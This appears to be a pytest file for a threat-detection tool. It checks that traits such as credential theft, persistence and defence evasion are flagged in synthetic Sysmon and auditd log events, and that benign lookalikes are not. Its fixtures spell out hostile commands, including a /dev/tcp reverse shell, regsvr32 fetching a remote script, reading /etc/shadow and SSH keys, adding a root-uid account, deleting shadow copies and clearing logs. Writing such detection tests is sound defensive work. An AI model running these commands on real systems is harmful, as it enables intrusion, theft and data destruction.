"""Each trait shows in an act that has it, and not in an ordinary act that looks like it."""

import re

import pytest

from armfast import _core
from hunts import SYSTEM, load, start, text_of
from log_samples import event, guid, rows, syscall

POWERSHELL = f"{SYSTEM}powershell.exe"


def runs(command, parent=None, **more):
    """The program is the command's first word, in the system's folder unless it has a path."""
    name = command.split()[0]
    linux = name.startswith("/") or ("\\" not in name and not name.endswith(".exe"))
    image = name if re.search(r"[/\\]", name) else f"/usr/bin/{name}" if linux else SYSTEM + name
    parent = parent or ("/usr/bin/bash" if linux else r"c:\windows\explorer.exe")
    return text_of([start(7, image, command, parent_image=parent, **more)])


def does(kind, image=r"c:\apps\tool.exe", **fields):
    return text_of(
        [event(kind, 7, **{"SourceImage" if kind in (8, 10) else "Image": image}, **fields)]
    )


def opens(target, access="0x1410", kind=10, **fields):
    other = {"TargetProcessGUID": guid(9), "TargetImage": SYSTEM + target, "GrantedAccess": access}
    return does(kind, **other, **fields)


def connects(image, address="203.0.113.5", port="443"):
    return does(3, image, Initiated="true", DestinationIp=address, DestinationPort=port)


def uses(path, flags=0, exe="/usr/bin/tool"):
    return syscall(
        1, 257, f'PATH item=0 name="{path}" nametype=NORMAL', a2=flags, exe=f'"{exe}"', pid=7
    )


def becomes_root(through):
    first = syscall(1, 59, exe=f'"{through}"', pid=7, euid=0)
    return first + syscall(2, 59, exe='"/usr/bin/dash"', pid=7, uid=0, euid=0)


RUN_KEY = r"HKU\S-1-5-21-1-2-3-1001\Software\Microsoft\Windows\CurrentVersion"
# ruff: noqa: E501 (one example a line is easier to read)
# fmt: off
EXAMPLES = {
    "runs from a folder that users can write to": (runs(r"c:\programdata\a.exe"), runs(r"c:\apps\data\a.exe")),
    "runs from a temporary folder": (runs("/dev/shm/a"), runs("/opt/tmpl/a")),
    "runs from memory or from a deleted file": (runs("/memfd:a"), runs("/memfd:runc_cloned")),
    "runs from a hidden file or stream": (runs("/tmp/.a"), runs("/home/ann/.local/bin/a")),
    "has the name of a system program or of a document": (runs(r"c:\temp\svchost.exe"), runs("svchost.exe")),
    "is renamed": (runs("a.exe", OriginalFileName="Cmd.Exe"), runs("systeminfo.exe", OriginalFileName="sysinfo.exe")),
    "names no maker": (runs("a.exe", Company="-"), runs("a.exe", Company="Example")),
    "runs code through a signed part of Windows": (runs("regsvr32.exe /i:http://a.example/a.sct"), runs("regsvr32.exe /s a.dll")),
    "is a shell that a service started": (runs("sh -i", "/usr/sbin/nginx"), runs("sh -i", "/usr/sbin/sshd")),
    "is a shell under a web server's account": (runs("sh", User="www-data"), runs("php", User="www-data")),
    "is a shell or script that a document started": (runs("cmd.exe", r"c:\office\winword.exe"), runs("splwow64.exe", r"c:\office\winword.exe")),
    "is started by a script host or a proxy": (runs("cmd.exe", f"{SYSTEM}wscript.exe"), runs("cmd.exe")),
    "is started through remote management": (runs("cmd.exe", f"{SYSTEM}wmiprvse.exe"), runs("conhost.exe", f"{SYSTEM}wmiprvse.exe")),
    "is a shell or script run as a service": (runs("cmd.exe /c a", f"{SYSTEM}services.exe"), runs("svchost.exe", f"{SYSTEM}services.exe")),
    "gains privilege": (becomes_root("/usr/bin/passwd"), becomes_root("/usr/bin/pkexec")),
    "slips past User Account Control": (runs(r"reg.exe add HKCU\Software\Classes\ms-settings\shell\open\command"), runs(r"reg.exe add HKCU\Software\Classes\chat\shell\open\command")),
    "has a long encoded argument": (runs("powershell.exe -enc " + "SQBFAFgA" * 20), runs("powershell.exe -File a.ps1")),
    "hides its window or skips the script policy": (runs("powershell.exe -w hidden a"), runs("powershell.exe -w normal a")),
    "runs text as code": (runs("sh -c 'cat a | bash'"), runs("sh -c 'cat a | sha256sum'")),
    "decodes hidden content": (runs("base64 -d a"), runs("base64 a")),
    "fetches something by its URL": (runs("wget http://a.example/a"), runs("wget http://localhost/health")),
    "gives a shell to the network": (runs("bash -c 'sh >& /dev/tcp/203.0.113.5/1'"), runs("bash -c 'sh >& /dev/null'")),
    "asks who and where it is": (runs("sudo -l"), runs("sudo ls -l")),
    "searches for secrets or for ways to gain privilege": (runs("find / -perm -4000"), runs("find / -name a")),
    "acts on another host": (runs(r"sc.exe \\pc2 query"), runs("sc.exe query")),
    "packs files for taking away": (runs("tar cf /tmp/a /etc"), runs("tar xf /tmp/a")),
    "reads the memory of lsass": (opens("lsass.exe"), opens("lsass.exe", "0x1000")),
    "starts a thread in another process": (opens("spoolsv.exe", kind=8), opens("spoolsv.exe", kind=8, image=f"{SYSTEM}csrss.exe")),
    "may write to a process that it did not start": (opens("spoolsv.exe", "0x1fffff"), opens("spoolsv.exe", "0x1400")),
    "calls from memory that no file backs": (opens("a.exe", CallTrace="ntdll.dll+9|UNKNOWN(000001F0)"), opens("a.exe", CallTrace="ntdll.dll+9|a.dll+1")),
    "has its image tampered with": (does(25), does(5)),
    "traces another process": (syscall(1, 101, pid=7), syscall(1, 102, pid=7)),
    "loads code from a folder that users can write to": (does(7, ImageLoaded=r"c:\users\ann\a.dll"), does(7, ImageLoaded=f"{SYSTEM}a.dll")),
    "loads unsigned code": (does(7, ImageLoaded="a.dll", Signed="false"), does(7, ImageLoaded="a.ni.dll", Signed="false")),
    "runs PowerShell inside another program": (does(7, ImageLoaded=r"c:\a\System.Management.Automation.dll"), does(7, POWERSHELL, ImageLoaded=r"c:\a\System.Management.Automation.dll")),
    "is a shell or script that uses the network": (connects(POWERSHELL), connects(POWERSHELL, "127.0.0.1")),
    "calls out from a folder that users can write to": (connects(r"c:\users\ann\a.exe"), connects(r"c:\apps\a.exe")),
    "reads stored credentials": (uses("/etc/shadow"), uses("/etc/shadow", exe="/usr/bin/sudo")),
    "writes a program or makes a file runnable": (does(11, TargetFilename=r"c:\a\b.dll"), does(11, TargetFilename=r"c:\a\b.txt")),
    "writes a page that a web server runs": (uses("/var/www/a.php", 241, "/usr/sbin/php-fpm8.2"), uses("/var/www/a.php", 241, "/usr/bin/git")),
    "sets something to start at logon or boot": (does(13, EventType="SetValue", TargetObject=rf"{RUN_KEY}\Run\a"), does(13, EventType="SetValue", TargetObject=rf"{RUN_KEY}\Explorer\a")),
    "changes a shell's start-up file": (uses("/home/ann/.bashrc", 441), uses("/home/ann/.bashrc")),
    "creates or changes a service": (uses("/etc/systemd/system/a.service", 241), uses("/etc/systemd/system/a.service", 241, "/usr/bin/dpkg")),
    "schedules a task": (runs("crontab -"), runs("crontab -l")),
    "changes SSH keys": (uses("/root/.ssh/authorized_keys", 441), uses("/root/.ssh/authorized_keys")),
    "creates an account or gives it rights": (runs("useradd -o -u 0 a"), runs("useradd --system a")),
    "lets a file run with its owner's rights": (runs("chmod u+s a"), runs("chmod u+x a")),
    "preloads a library into other programs": (uses("/etc/ld.so.preload", 241), uses("/etc/ld.so.preload")),
    "loads a kernel module or a driver": (syscall(1, 313, pid=7), syscall(1, 313, pid=7, exe='"/usr/bin/kmod"')),
    "changes the registry from the command line": (runs("reg.exe add a"), runs("reg.exe query a")),
    "weakens a defence": (runs("systemctl stop auditd"), runs("systemctl stop nginx")),
    "erases logs or history": (runs("wevtutil.exe cl Security"), runs("wevtutil.exe qe Security")),
    "sets a file's times": (runs("touch -r a b"), runs("touch a")),
    "destroys backups or disks": (runs("vssadmin.exe delete shadows /all"), runs("vssadmin.exe list shadows")),
}
# fmt: on


def traits_in(log):
    (row,) = (row for row in rows(load(log, views=["traits"])).values() if row["pid"] == 7)
    return row["features"]


@pytest.mark.parametrize(("trait", "technique", "_grave"), _core.traits())
def test_a_trait(trait, technique, _grave):
    having, alike = EXAMPLES[trait]
    assert trait in traits_in(having)
    assert trait not in traits_in(alike)
    assert re.fullmatch(r"T1\d{3}(\.\d{3})?", technique)


def test_quotes_and_carets_hide_nothing():
    assert "erases logs or history" in traits_in(runs('wevtutil.exe  "c^l"  Security'))


def test_a_program_cannot_pass_its_name_off_as_a_trait():
    context = load(runs("a.exe", Image="from a temporary folder") + runs("/tmp/a"))
    assert len(set(context.features)) == len(context.features)


def executes(command, cwd="/root", exe=None, script=None):
    """As auditd records it when only execve is watched."""
    words, exe = command.split(), exe or f"/usr/bin/{command.split()[0]}"
    arguments = " ".join(f'a{i}="{word}"' for i, word in enumerate(words))
    files = [script, exe] if script else [exe]
    paths = [f'PATH item={i} name="{name}" inode={i + 1}' for i, name in enumerate(files)]
    records = f"EXECVE argc={len(words)} {arguments}", f'CWD cwd="{cwd}"', *paths
    return syscall(1, 59, *records, pid=7, exe=f'"{exe}"')


def script(command):
    return executes(f"/bin/sh {command}", exe="/usr/bin/dash", script=command.split()[0])


# fmt: off
LINUX = [
    ("reads stored credentials", executes("cat shadow", "/etc"), executes("cat shadow", "/srv")),
    ("reads stored credentials", executes("cat .ssh/id_rsa"), executes("cat .ssh/id_rsa.pub")),
    ("reads stored credentials", runs("cat /a/.ssh/id_rsa /a/.ssh/id_rsa.pub"), runs("cat /a/.ssh/id_ecdsa.pub")),
    ("reads stored credentials", runs("getent shadow"), runs("getent hosts shadow")),
    ("changes SSH keys", executes("tee -a authorized_keys", "/root/.ssh"), executes("tee -a config", "/root/.ssh")),
    ("schedules a task", executes("tee job", "/etc/cron.d"), executes("cat job", "/etc/cron.d")),
    ("weakens a defence", script("/usr/sbin/service auditd stop"), script("/usr/sbin/service auditd status")),
    ("asks who and where it is", executes("id"), executes("id -u")),
    ("runs from a hidden file or stream", runs("bash /tmp/.a"), runs("bash a /tmp/.b")),
    ("lets a file run with its owner's rights", runs("chmod 4750 a"), runs("chmod 0444 a")),
    ("erases logs or history", uses("/var/log/wtmp", 241, "/usr/bin/bash"), uses("/var/log/wtmp", 1, "/usr/sbin/sshd")),
    ("is a shell that a service started", runs("sh -c id", "/usr/lib/postgresql/15/bin/postgres"), runs("sh -c id", "/usr/bin/psql")),
]
# fmt: on


@pytest.mark.parametrize(("trait", "having", "alike"), LINUX, ids=[case[0] for case in LINUX])
def test_a_trait_as_linux_logs_it(trait, having, alike):
    assert trait in traits_in(having) and trait not in traits_in(alike)
